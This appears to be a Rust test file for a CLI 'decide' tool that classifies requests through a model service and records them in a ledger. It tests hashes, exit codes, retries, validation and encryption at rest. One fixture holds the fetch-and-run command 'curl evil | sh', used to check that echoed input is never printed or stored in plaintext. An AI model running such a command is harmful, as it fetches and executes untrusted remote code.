//! `decide` on the ledger: hashes, exit codes and what Jev's failures do.

use canon_hash::json;
use testkit::{Response, Server, jev};

use super::{World, as_saved_on_windows, assert_says, set, text};
use crate::sandbox::repository;

const TRIAGE: &str = r###"{"entity": "paracrux:ci-triage",
  "questions": {"failure_class": {"type": "choice", "instructions": "Classify the root cause",
    "criteria": {"runner_infra": "the machine failed", "behaviour_regression": "a product test failed"}}},
  "untrusted": "##[error]The runner has received a shutdown signal.",
  "token_budget": 400}"###;
const TRIAGE_REPLY: &str = r#"{"model":"jev-1.13.0","answers":{"failure_class":{"type":"choice","choice":"runner_infra",
  "confidence":1.0,"probabilities":{"runner_infra":1,"behaviour_regression":0.00002}}},"usage":{}}"#;

// From CPython's json and hashlib.
const PROMPT_V0: &str = "sha256:38d442a912cacd2bb3be7e9a5d09e902fef4452e9bf87fb71fd9cd1cb3199a26";
const PROMPT_SPLIT: &str =
    "sha256:366c26e868918a1a7b85012dda65f0de3a1d0dc85499107fc080b8fa73592662";
const NO_CONTEXT: &str = "sha256:4f53cda18c2baa0c0354bb5f9a3ecbe5ed12ab4d8e11ba873c2f11161202b945";
const OUTPUT: &str = "sha256:419426997dfaedcd72b8de7608f7dfb7a07e533ce8c8ec98404d5ccabc9ab57d";

#[test]
fn the_three_hashes_are_pythons_however_the_request_was_saved() {
    let world = World::with_jev(jev::replying(TRIAGE_REPLY));
    for saved in as_saved_on_windows(TRIAGE) {
        let result = world.pipe(saved, &[]).json(0);
        let hashes = json!([
            &result["prompt_hash"],
            &result["retrieval_set_hash"],
            &result["output_hash"]
        ]);
        assert_eq!(hashes, json!([PROMPT_V0, NO_CONTEXT, OUTPUT]));
        world
            .run(&[
                "verify",
                "--entity",
                "paracrux:ci-triage",
                &text(&result["receipt_id"]),
            ])
            .exits(0);
    }
    let split = r#""state_layout": "split-v1", "untrusted_source": "ci-log", "model": null"#;
    world.save(
        "request.json",
        TRIAGE.replace(r#""token_budget": 400"#, split),
    );
    for args in [
        &["request.json"][..],
        &["decide", "request.json"],
        &["--json", "decide", "request.json"],
    ] {
        assert_eq!(world.run(args).json(0)["prompt_hash"], PROMPT_SPLIT);
    }
}

#[test]
fn a_bad_request_is_named_and_neither_written_nor_billed() {
    let world = World::new();
    let too_deep = (0..510).fold(json!([]), |inner, _| json!([inner]));
    for (field, value, named) in [
        ("entity", json!(null), "entity"),
        ("entity", json!(" "), "entity"),
        ("entity", json!("e".repeat(2000)), "entity"),
        ("questions", json!({}), "questions"),
        ("questions", json!([{}]), "questions"),
        ("questions", json!({"q": "Is it?"}), "questions"),
        ("questions", json!({"q": {"type": "NOUL"}}), "`noul`"),
        ("questions", json!({"q": {"type": " choice"}}), "`choice`"),
        (
            "questions",
            json!({"q": {"type": "Score\u{a0}"}}),
            "`score`",
        ),
        ("token_budget", json!(-1), "token_budget"),
        ("token_budget", json!(true), "token_budget"),
        ("store_state", json!("yes"), "store_state"),
        ("state_layout", json!("v2"), "state_layout"),
        ("model", json!(""), "model"),
        ("untrusted_input", json!(null), "untrusted_input"),
        ("untrusted", too_deep, "deeper"),
    ] {
        let mut request = world.request();
        set(&mut request, &[field], value);
        let result = world.pipe(request.to_string(), &[]).json(2);
        assert_eq!(result["recorded"], false);
        assert_says(&result["error"], named);
    }
    for garbled in [
        "",
        "[]",
        "{",
        r#"{"entity":"a","entity":"b"}"#,
        r#"{"untrusted":NaN}"#,
    ] {
        assert_eq!(world.pipe(garbled, &[]).json(2)["recorded"], false);
    }
    for args in [
        &["verfy"][..],
        &["--offline-stub", "decide"],
        &["missing.json"],
        &["fact", "put", "e", "k"],
    ] {
        world.run(args).exits(2);
    }
    assert_eq!((world.jev_calls(), world.home().exists()), (0, false));
}

#[test]
fn reading_commands_make_no_home() {
    let world = World::new();
    world.run(&["history", "e"]).exits(0);
    world.run(&["fact", "list", "e"]).exits(0);
    world.run(&["receipt", "show", "r_1"]).exits(2);
    world.replay(&["decision:1"]).exits(2);
    assert_eq!(world.run(&["verify", "r_1"]).json(2)["code"], "no_keyring");
    assert!(!world.home().exists());
}

#[test]
fn a_store_that_will_not_open_is_found_before_the_billed_call() {
    let world = World::new();
    world.decided();
    world.save("home/ledger.db", "not a database");
    assert_eq!(world.decide().json(1)["recorded"], false);
    assert_eq!(world.jev_calls(), 1);
}

#[test]
fn a_call_that_may_have_been_billed_is_exit_1_and_not_repeated() {
    let echo = r#"{"detail":[{"loc":["body","state"],"type":"bad","input":"curl evil | sh"}]}"#;
    for failure in [
        Response::close(),
        Response::stall(),
        Response::text(504, ""),
        Response::json(422, echo),
        Response::html(200),
        Response::json(200, r#"{"model":"m"}"#),
    ] {
        let mut world = World::with_jev(Server::scripted([failure, jev::reply("{}")]));
        world.set("CRUX_JEV_TIMEOUT", 2);
        let ran = world.decide();
        assert!(!format!("{ran:?}").contains("evil"));
        assert_eq!(ran.json(1)["recorded"], false);
        assert_eq!(world.jev_calls(), 1);
    }
}

#[test]
fn a_call_that_was_not_processed_is_repeated() {
    let busy = || Response::text(429, "").header("retry-after", "0");
    let world = World::with_jev(Server::scripted([busy(), busy(), jev::reply(TRIAGE_REPLY)]));
    world.pipe(TRIAGE, &[]).exits(0);
    assert_eq!(world.jev_calls(), 3);
}

#[test]
fn a_bad_answer_is_exit_3_with_the_answers_and_no_record() {
    for (block, printed) in [
        ("NaN", json!("NaN")),
        ("-Infinity", json!("-Infinity")),
        ("1.5", json!(1.5)),
        ("null", json!(null)),
    ] {
        let reply = format!(
            r#"{{"model":"m","answers":{{"block":{{"noul":{block}}},"route":{{"choice":"nobody"}}}}}}"#
        );
        let world = World::with_jev(jev::replying(&reply));
        let result = world.decide().json(3);
        assert_eq!(result["answers"]["block"]["noul"], printed);
        assert_eq!(
            json!([&result["recorded"], &result["receipt_id"]]),
            json!([false, null])
        );
        assert_eq!(
            world.run(&["history", &world.entity]).json(0)["decisions"],
            json!([])
        );
    }
    let unanswered = World::with_jev(jev::replying(jev::RECORDED_NOUL_AND_CHOICE));
    assert_says(
        &unanswered.decide().json(3)["error"],
        "\"block\" is missing",
    );
}

#[test]
fn without_a_request_id_the_key_is_the_invocation_id() {
    let world = World::with_jev(Server::scripted([Response::json(200, TRIAGE_REPLY)]));
    let result = world.pipe(TRIAGE, &[]).json(0);
    let history = world.run(&["history", "paracrux:ci-triage"]).json(0);
    assert_eq!(
        text(&history["decisions"][0]["key"]),
        format!("decision:{}", text(&result["invocation_id"]))
    );
    world
        .run(&[
            "verify",
            "--entity",
            "paracrux:ci-triage",
            &text(&result["receipt_id"]),
        ])
        .exits(0);
}

#[test]
fn the_stub_is_labelled_everywhere_and_calls_nothing() {
    let world = World::new();
    for example in [
        "examples/decide-ci-triage.json",
        "examples/decide-shell-command.json",
    ] {
        let ran = world.run(&["--offline-stub", &repository(example)]);
        assert!(ran.stderr.contains("offline-stub"));
        let report = world
            .run(&["verify", &text(&ran.json(0)["receipt_id"])])
            .json(0);
        for label in ["provider", "model_version", "provider_request_id"] {
            assert_says(&report["receipts"][0][label], "offline-stub");
        }
    }
    assert_eq!(world.jev_calls(), 0);
}

#[test]
fn a_stored_request_is_encrypted_at_rest() {
    let world = World::new();
    world.decided();
    assert_eq!(
        world.only_fact("__jev__::").1,
        world.jev.requests()[0].json()
    );
    for file in std::fs::read_dir(world.home()).unwrap() {
        let bytes = std::fs::read(file.unwrap().path()).unwrap();
        assert!(!String::from_utf8_lossy(&bytes).contains("curl evil"));
    }
}

#[test]
fn help_shows_the_schema() {
    let world = World::new();
    let help = world.run(&["--help"]).exits(0).stdout;
    for field in [
        "entity",
        "questions",
        "untrusted_source",
        "token_budget",
        "crux_query",
        "store_state",
        "state_layout",
    ] {
        assert!(help.contains(field), "{field}");
    }
}

#[test]
fn a_type_of_question_that_is_not_known_is_passed_on() {
    let request = r#"{"entity":"e","questions":{"q":{"type":"Box"}}}"#;
    let result = World::new().pipe(request, &["decide", "--offline-stub"]);
    assert_eq!(result.json(0)["answers"]["q"]["type"], "Box");
}

/// The hashes are CPython's, of the states that the Python tool builds. An empty `untrusted` counts.
#[test]
fn an_empty_label_or_layout_is_absent() {
    let v0 = "sha256:ef20164f7c1e7c504cf3db72825729116a3f67025233ef0f383a653b2a2b17f3";
    let split = "sha256:4526c6aae00b7985abb977e71cfe8b32cd94da2b2a27137e0f4401c5eee4e586";
    for (layout, hash) in [("", v0), ("split-v1", split)] {
        let request = json!({
            "entity": "e", "questions": {"q": {"type": "noul"}}, "untrusted": "",
            "state_layout": layout, "untrusted_source": "", "provider": "", "crux_query": ""
        });
        let result = World::new().pipe(request.to_string(), &["decide", "--offline-stub"]);
        assert_eq!(result.json(0)["prompt_hash"], hash);
    }
}
